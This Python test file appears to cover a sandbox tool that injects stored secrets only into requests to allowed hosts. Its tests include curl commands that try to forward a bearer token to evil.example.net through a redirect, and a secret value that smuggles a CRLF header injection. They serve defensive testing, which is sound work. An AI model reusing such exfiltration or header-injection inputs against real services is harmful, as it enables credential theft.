"""A secret reaches the hosts that it was stored for, and nothing else."""

import base64
import contextlib
import os
import re
from pathlib import Path

import pytest

from lab.airlock import ROOT
from support import Sandbox, Terminal, sandbox_processes

SEND = 'curl -sS -H "Authorization: Bearer $TOKEN"'


@pytest.fixture(scope="module")
def box(airlock, token):
    return Sandbox(airlock, "--secret", "TOKEN", "--allow", "neighbour.example.com", "--allow", "api.example.com:8443")


def authorizations(world):
    return [request.headers["Authorization"] for request in world.shared.requests]


def search(file, start, end, needles):
    found = set()
    for at in range(start, end, 1 << 24):
        block = os.pread(file, min((1 << 24) + 256, end - at), at)
        found |= {needle for needle in needles if needle in block}
    return found


def search_file(path, needles):
    found, end = set(), 0
    with open(path, "rb") as file, contextlib.suppress(OSError):
        while True:
            start = os.lseek(file.fileno(), end, os.SEEK_DATA)
            end = os.lseek(file.fileno(), start, os.SEEK_HOLE)
            found |= search(file.fileno(), start, end, needles)
    return found


def search_memory(pid, needles):
    found = set()
    with open(f"/proc/{pid}/mem", "rb") as memory:
        for start, end in re.findall(r"^(\w+)-(\w+) r", Path(f"/proc/{pid}/maps").read_text(), re.MULTILINE):
            with contextlib.suppress(OSError, OverflowError):
                found |= search(memory.fileno(), int(start, 16), int(end, 16), needles)
    return found


@pytest.mark.short
def test_the_main_job(airlock, token, world):
    urls = ["https://api.example.com/user", "https://evil.example.net/"]
    task = ["--copy", f"{ROOT}/examples/task:/task", "--", "python3", "/task/agent.py", *urls]
    output = airlock("run", "--secret", "GITHUB_TOKEN=TOKEN", *task)
    assert authorizations(world) == [f"Bearer {token}"]
    assert re.search(r"I am uid 0 .* my token is ghp_airlock\w+\n", output)
    assert "403 airlock: request to evil.example.net denied: no rule allows" in output
    assert token not in output


def test_the_token_is_nowhere_to_be_found(airlock, create, token, world):
    sandbox = create("--secret", "TOKEN")
    placeholder = sandbox.sh(f"{SEND} -v https://api.example.com/ > /root/log 2>&1; sync; printf %s $TOKEN").encode()
    assert authorizations(world) == [f"Bearer {token}"]
    needles = [placeholder, token.encode(), base64.b64encode(token.encode())[:40], token.encode().hex().encode()]

    # Finding the placeholder shows that the search would have found the token.
    assert search_memory(sandbox.vmm(), needles) == {placeholder}
    assert search_file(sandbox.machine / "disk", needles) == {placeholder}
    files = {path.stat().st_ino: path for path in airlock.home.rglob("*") if path.is_file()}
    assert set().union(*(search_file(path, needles) for path in files.values())) == {placeholder}
    for pid in [airlock.daemon.pid, *sandbox_processes(sandbox.folder)]:
        assert token.encode() not in Path(f"/proc/{pid}/cmdline").read_bytes()
    replies = (
        airlock("secret", "ls", "--json") + airlock("inspect", sandbox.id) + airlock("audit", sandbox.id, "--json")
    )
    assert token not in replies
    assert ["TOKEN"] in [record["secrets"] for record in sandbox.audit()]


def test_only_credential_slots_are_filled(box, token, world):
    placeholder = box.sh("printf %s $TOKEN")
    box.sh("""curl -sS -u x-access-token:$TOKEN -H "X-Api-Key: $TOKEN" -H "X-Note: $TOKEN" -d $TOKEN \\
        "https://api.example.com/$TOKEN?key=$TOKEN" """)
    (request,) = world.shared.requests
    assert base64.b64decode(request.headers["Authorization"].split()[1]).decode() == f"x-access-token:{token}"
    assert request.headers["X-Api-Key"] == token
    assert (request.headers["X-Note"], request.body.decode()) == (placeholder, placeholder)
    assert request.target == f"/{placeholder}?key={placeholder}"


def test_a_secret_goes_only_where_it_was_stored_for(box, token, world):
    placeholder = box.sh("printf %s $TOKEN")
    box.sh(f"""{SEND} https://neighbour.example.com/ http://api.example.com/ https://api.example.com:8443/
        {SEND} -X TRACE https://api.example.com/; {SEND} https://api.example.com/""")
    assert authorizations(world) == [f"Bearer {placeholder}"] * 4 + [f"Bearer {token}"]


def test_no_secret_follows_a_redirect(box, token, world):
    placeholder = box.sh("printf %s $TOKEN")
    follow = f"{SEND} --location-trusted https://api.example.com/redirect?to=https://"
    assert "denied" in box.sh(follow + "evil.example.net/")
    box.sh(follow + "neighbour.example.com/")
    assert authorizations(world) == [f"Bearer {token}", f"Bearer {token}", f"Bearer {placeholder}"]
    assert world.forbidden.connections == 0


def test_one_sandboxs_placeholder_is_useless_in_another(box, create, token, world):
    placeholder = box.sh("printf %s $TOKEN")
    create("--secret", "TOKEN").sh(f"TOKEN={placeholder}; {SEND} https://api.example.com/")
    assert authorizations(world) == [f"Bearer {placeholder}"]


def test_a_binding_can_narrow_but_not_widen(airlock, create, token, world):
    result = airlock.attempt("create", "--secret", "TOKEN@*.example.com")
    assert (result.returncode, "would widen the secret TOKEN" in result.stderr) == (1, True)
    sandbox = create("--secret", "TOKEN@GET api.example.com/repos/**")
    assert "denied" in sandbox.sh(f"{SEND} https://api.example.com/user")
    assert "denied" in sandbox.sh(f"{SEND} -X DELETE https://api.example.com/repos/a")
    sandbox.sh(f"{SEND} https://api.example.com/repos/a")
    assert authorizations(world) == [f"Bearer {token}"]


def test_other_slots_can_be_named(airlock, create, world):
    airlock("secret", "set", "K", "--for", "api.example.com", "--header", "X-Mine", "--query", "key", input="a&b")
    create("--secret", "K").sh('curl -sS -H "x-mine: $K" "https://api.example.com/?q=$K&key=$K"')
    (request,) = world.shared.requests
    assert request.headers["X-Mine"] == "a&b"
    assert re.fullmatch(r"/\?q=airlock\w+&key=a%26b", request.target)


def test_rotation_and_removal_reach_a_running_sandbox(airlock, create, world):
    airlock("secret", "set", "LIVE", "--for", "api.example.com", input="first")
    sandbox = create("--secret", "TOKEN=LIVE")
    sandbox.sh(f"{SEND} https://api.example.com/")
    # As saved by an editor on Windows.
    airlock("secret", "set", "LIVE", "--for", "api.example.com", input=b"\xef\xbb\xbfsecond\r\n", text=False)
    sandbox.sh(f"{SEND} https://api.example.com/")
    airlock("secret", "rm", "LIVE")
    assert "denied" in sandbox.sh(f"{SEND} https://api.example.com/")
    assert authorizations(world) == ["Bearer first", "Bearer second"]


def test_a_value_typed_at_a_terminal_is_not_shown(airlock):
    with Terminal(airlock, "secret", "set", "TYPED", "--for", "api.example.com") as terminal:
        terminal.expect("Value of TYPED: ")
        terminal.type("hidden-words\n")
        assert "hidden" not in terminal.expect("\n")
        assert terminal.process.wait(60) == 0
    assert "TYPED" in airlock("secret", "ls", "-q").split()


@pytest.mark.parametrize(
    ("value", "options", "cause"),
    [
        ("", [], "empty"),
        ("top\r\nX-Injected: secret", [], "line break"),
        ("topsecret", ["--for", "not a rule"], "bad rule"),
        ("topsecret", ["--header", "Host"], "cannot carry a secret"),
    ],
)
def test_a_bad_secret_is_refused_without_being_repeated(airlock, value, options, cause):
    result = airlock.attempt("secret", "set", "BAD", "--for", "api.example.com", *options, input=value)
    assert (result.returncode, cause in result.stderr, "top" in result.stderr) == (1, True, False)
    assert "BAD" not in airlock("secret", "ls", "-q").split()
